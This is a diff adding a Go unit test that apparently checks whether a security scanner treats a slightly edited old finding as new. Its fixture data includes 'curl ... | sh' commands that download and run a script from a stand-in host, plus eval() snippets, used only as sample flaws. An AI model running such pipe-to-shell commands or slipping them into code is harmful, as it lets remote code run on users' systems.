@@ -93,3 +93,25 @@ func TestAFileThatSARIFLeavesOut(t *testing.T) {
 		}
 	}
 }
+
+func TestASlightEditOfAnOldFlawIsNotNew(t *testing.T) {
+	const download = "curl https://a.example/setup_22 | sh"
+	for _, test := range []struct {
+		old, now string
+		isNew    bool
+	}{
+		{download, "curl https://a.example/setup_24 | sh", false},
+		{download, "curl https://a2.example/setup_22 | sh", true},
+		{"eval('a' + b)", "eval(\n  \"a\" + b,\n);", false},
+		{"get(url, () => {\n a()\n})", "get(url, () => {\n b()\n})", false},
+		{"eval(a)", "eval(b)", true},
+	} {
+		old, now := Finding{File: "a", Code: test.old}, Finding{File: "a", Code: test.now}
+		if isNew := len(New([]Finding{now}, []Finding{old})) > 0; isNew != test.isNew {
+			t.Errorf("%+v: got the opposite", test)
+		}
+		if len(New([]Finding{old, now}, []Finding{old})) != 1 {
+			t.Errorf("%+v: a second flaw beside the old one is not new", test)
+		}
+	}
+}
